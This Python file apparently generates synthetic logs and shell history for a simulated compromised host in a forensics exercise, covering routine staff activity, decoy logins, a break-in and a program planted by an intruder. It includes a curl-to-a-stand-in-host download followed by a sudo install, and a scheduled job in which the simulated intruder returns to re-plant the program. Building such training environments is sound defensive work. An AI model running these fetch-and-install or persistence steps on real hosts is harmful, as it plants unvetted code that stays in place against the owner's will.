"""Logs and shell history: ordinary life on the host, the break-in, and the planting."""

import shlex
from dataclasses import dataclass, field

from threats.catalogue import Entrance, Host
from threats.host import home_of
from threats.machine import DAY, HOUR, MINUTE, Job, stamp
from threats.pieces import Piece
from threats.planted import Planted
from threats.scenario import FileHas
from threats.site import AUTH_LOG, CHANGE_LOG, SYSLOG, SYSLOG_TIME, Site
from threats.templating import Scope, define, render, render_file

LOG_SPAN_S = 28 * DAY
SHORTEST_AGE_S = 6 * HOUR  # Only the latest sitting is more recent than this.
PLACES_AWAY = ("a home connection", "the branch office", "the on-call phone", "the standby data centre")
ACCESS_TIME = "%d/%b/%Y:%T +0000"
EVERYDAY_COMMANDS = ("ls -la", "df -h", "uptime", "sudo -i", "ss -tlnp", "tail /var/log/syslog", "ps aux", "crontab -l")
ROUTINE_CHANGES = (
    "monthly security updates",
    "raise the disk alert threshold to 85%",
    "rotate logs weekly",
    "renew the TLS certificate",
    "move the host to the new monitoring group",
)


@dataclass(frozen=True)
class Sitting:
    """One login session, in which someone installed things."""

    user: str
    age_s: int


@dataclass
class BreakIn:
    scope: Scope
    sitting: Sitting
    log: str
    clues: tuple[str, ...]  # The address and account, if the logs give them away.
    leftovers: list[str]  # Named in the logs, whether or not they are still there.
    way_in: list[FileHas] = field(default_factory=list)  # Empty once it has been closed.
    closing: str = ""


def tell_ordinary_life(site: Site, host: Host) -> None:
    draw, scope = site.draw, site.scope

    def some_time() -> int:
        return draw.number(HOUR, LOG_SPAN_S)

    site.write_log(CHANGE_LOG, 500 * DAY, f"Change log of {scope['hostname']}. Only approved entries allow anything.")
    site.record(
        420 * DAY,
        "approved",
        f"staff log in from the office VPN, unless an entry says otherwise: {' and '.join(scope['office'])}",
    )
    if host.http:
        site.record(
            400 * DAY, "approved", f"deployments run sudo install as {scope['service_user']}, by the rule deploy"
        )
    for change in draw.rng.sample(ROUTINE_CHANGES, 3):
        site.record(draw.number(DAY, 200 * DAY), "approved", change)
    for _ in range(draw.number(10, 14)):
        log_in(site, draw.pick(scope["people"]), some_time())
    # Every host on the internet sees failed logins. None of these succeeds.
    for _ in range(2):
        address, age_s, user = draw.new_address(), some_time(), draw.pick(["root", *scope["people"]])
        for attempt in range(draw.number(4, 8)):
            failure = f"Failed password for {user} from {address} port {draw.number(40_000, 60_000)} ssh2"
            site.syslog(AUTH_LOG, age_s - 3 * attempt, f"sshd[{draw.number(1000, 30_000)}]: {failure}")
    for _ in range(draw.number(10, 16)):
        age_s = some_time()
        visit = scope | {"client": draw.new_address(), "when": stamp(age_s, ACCESS_TIME)}
        site.write_log(scope["service_log"], age_s, render(draw.pick(host.traffic), visit))
    for _ in range(draw.number(0, 2) if host.http else 0):
        upload = f'"POST /upload?name={draw.new_word()}.{draw.pick(["png", "pdf", "csv"])} HTTP/1.1" 201 0'
        age_s = some_time()
        site.write_log(scope["service_log"], age_s, f"{draw.new_address()} - - [{stamp(age_s, ACCESS_TIME)}] {upload}")
    for hours in range(2, 6):
        job = "(root) CMD (cd / && run-parts --report /etc/cron.hourly)"
        when = stamp(hours * HOUR, "%b %e %H:17:01")
        site.write_log(SYSLOG, hours * HOUR, f"{when} {scope['hostname']} CRON[{draw.number(1000, 30_000)}]: {job}")
    for user in ["root", *scope["people"]]:
        for command in draw.rng.sample([*EVERYDAY_COMMANDS, *host.history], 6):
            site.write_log(f"{home_of(user)}/.bash_history", some_time(), render(command, scope))


def staff_sitting(site: Site) -> Sitting:
    """An administrator's login. Some come from an approved outside address, so a strange address proves nothing."""
    draw = site.draw
    sitting = Sitting(draw.pick(site.scope["admins"]), _recently(site))
    address = draw.pick(["", "", draw.new_address()])
    if address:
        permission = f"{sitting.user} may also log in from {address}, {draw.pick(PLACES_AWAY)}"
        site.record(sitting.age_s + draw.number(DAY, 20 * DAY), "approved", permission)
    log_in(site, sitting.user, sitting.age_s, address)
    return sitting


def sitting_beside(site: Site, other: Sitting) -> Sitting:
    """The account's real owner is at work in the same hour, so that sudo's log does not say who installed what."""
    sitting = Sitting(other.user, other.age_s + site.draw.number(-MINUTE, MINUTE))
    if sitting.user in site.scope["people"]:
        log_in(site, sitting.user, sitting.age_s)
    return sitting


def later_sitting(site: Site, first: Sitting) -> Sitting:
    return Sitting(first.user, site.draw.number(SHORTEST_AGE_S, max(first.age_s, SHORTEST_AGE_S)))


def latest_sitting(site: Site) -> Sitting:
    sitting = Sitting(site.draw.pick(site.scope["admins"]), site.draw.number(HOUR, 5 * HOUR))
    log_in(site, sitting.user, sitting.age_s)
    return sitting


def _recently(site: Site) -> int:
    return site.draw.number(SHORTEST_AGE_S, 25 * DAY)


def log_in(site: Site, user: str, age_s: int, address: str = "") -> None:
    draw = site.draw
    source = f"for {user} from {address or draw.pick(site.scope['office'])} port {draw.number(40_000, 60_000)} ssh2"
    daemon = f"sshd[{draw.number(1000, 30_000)}]"
    if draw.number(0, 1):
        site.syslog(AUTH_LOG, age_s, f"{daemon}: Accepted publickey {source}: ED25519 {site.scope['keys'][user]}")
        return
    for typo in range(draw.pick([0, 0, 1, 2])):
        site.syslog(AUTH_LOG, age_s + 6 * (typo + 1), f"{daemon}: Failed password {source}")
    site.syslog(AUTH_LOG, age_s, f"{daemon}: Accepted password {source}")


def tell_installation(site: Site, user: str, program: Planted) -> None:
    """Staff and intruders install things with the same commands."""
    path, age_s = program.scope["path"], program.age_s
    download = f"/tmp/{site.draw.new_word()}"
    program.leftovers.append(download)
    install = f"install -D -m 755 {download} {path}"
    site.syslog(AUTH_LOG, age_s, f"sudo: {user} : PWD=/tmp ; USER=root ; COMMAND=/usr/bin/{install}")
    if user in site.scope["people"]:
        commands = [f"curl -so {download} http://{site.draw.new_word()}.example/latest", f"sudo {install}"]
        for order, command in enumerate([*commands, f"rm {download}"]):
            site.write_log(f"{home_of(user)}/.bash_history", age_s - order, command)


def tell_false_alarm(site: Site, entrance: Entrance) -> Sitting:
    """Precautions are taken on clean hosts too, so a record of one proves no break-in."""
    sitting = staff_sitting(site)
    if site.draw.number(0, 1):
        _record_closing(site, entrance, site.scope, sitting)
    return sitting


def _record_closing(site: Site, entrance: Entrance, scope: Scope, after: Sitting) -> None:
    site.record(site.draw.number(HOUR, after.age_s - 2 * HOUR), "done", render(entrance.closed_record, scope))


def tell_break_in(site: Site, entrance: Entrance, *, still_open: bool) -> BreakIn:
    draw, age_s = site.draw, _recently(site)
    scope = site.scope | {"intruder": draw.new_address(), "victim": draw.pick(site.scope["admins"])}
    scope = define(entrance.variables, scope | {"name": draw.new_name(), "word": draw.new_word()})
    for template, lines in entrance.logs.items():
        log = render(template, scope)
        for order, line in enumerate(reversed(render(lines, scope).splitlines())):
            then = age_s + 4 * order
            dated = line.replace("SYSLOG_TIME", stamp(then, SYSLOG_TIME))
            site.write_log(log, then, dated.replace("ACCESS_TIME", stamp(then, ACCESS_TIME)))
    pieces = [Piece.of(spec, scope) for spec in entrance.pieces]
    sitting = Sitting(render(entrance.account, scope), age_s)
    clues = () if entrance.traceless else (scope["intruder"], sitting.user)
    break_in = BreakIn(scope, sitting, log, clues, [piece.path for piece in pieces])
    if not still_open:
        _record_closing(site, entrance, scope, break_in.sitting)
        return break_in
    if entrance.open_record:
        site.record(age_s + draw.number(HOUR, DAY), "pending", render(entrance.open_record, scope))
    for piece in pieces:
        site.add(piece, site.old_age() if piece.line else age_s)
    break_in.way_in = [piece.trace() for piece in pieces]
    break_in.way_in += [FileHas(render(path, scope), (render(mark, scope),)) for path, mark in entrance.open_while]
    break_in.closing = render(entrance.close, scope) or "; ".join(piece.removal for piece in pieces)
    return break_in


def schedule_return(site: Site, entrance: Entrance, break_in: BreakIn, program: Planted) -> None:
    """While the way in is open, the intruder comes back now and then and plants `program` again."""
    line = render(entrance.return_log, break_in.scope).replace("%", "%%")
    visit = render_file(
        "visit.sh.j2",
        {
            "checks": [(trace.path, shlex.quote(trace.marks[0])) for trace in break_in.way_in],
            "log": break_in.log,
            "line": shlex.quote("+" + line.replace("SYSLOG_TIME", SYSLOG_TIME).replace("ACCESS_TIME", ACCESS_TIME)),
            "restorations": [piece.restoration() for piece in program.pieces],
            "uid": site.uids[program.scope["user"]],
            "path": program.scope["path"],
        },
    )
    site.jobs.append(Job(visit, every_ticks=site.draw.number(7, 11)))


def shortly_after(site: Site, age_s: int) -> int:
    return age_s - site.draw.number(2 * MINUTE, 50 * MINUTE)
